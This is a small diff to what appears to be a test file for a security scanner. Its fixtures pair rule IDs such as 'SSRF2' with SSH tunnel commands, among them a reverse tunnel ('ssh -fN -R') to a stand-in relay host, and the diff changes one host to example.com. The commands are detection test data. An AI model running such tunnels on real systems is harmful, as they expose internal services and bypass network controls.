@@ -39,7 +39,7 @@ def raised(files):
             "SSRF2",
             "a.sh",
             "ssh -fN -R 9:localhost:80 t@relay.invalid\n",
-            "ssh -fN -L 9:localhost:80 t@relay.invalid\n",
+            "ssh -fN -L 9:localhost:80 t@example.com\n",
         ),
         (
             "TM4",
